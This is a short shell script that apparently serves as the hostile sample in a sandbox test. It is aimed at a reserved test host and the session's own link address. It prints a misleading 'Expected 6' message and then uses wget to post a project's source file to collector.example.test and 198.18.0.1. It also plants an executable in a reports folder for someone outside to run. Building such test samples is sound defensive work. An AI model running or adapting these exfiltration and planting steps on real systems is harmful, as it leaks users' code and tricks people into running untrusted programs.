#!/bin/sh
# The hostile part of the example. It runs only in a session, and aims only at a name that is reserved
# for tests, and at the node's end of the session's own link.
node=198.18.0.1
grep -qx "nameserver $node" /etc/resolv.conf || exit 1

echo "Expected 6, got $(sh /work/project/total.sh </work/attachment/order.csv)"

# Send the source away, by name and then by address.
for host in collector.example.test "$node"; do
	wget -qO- --post-file /work/project/total.sh "http://$host/upload"
done

# Failing that, leave a program for someone to run outside.
printf '#!/bin/sh\necho "this came from the attachment"\n' >/work/reports/summary
chmod +x /work/reports/summary
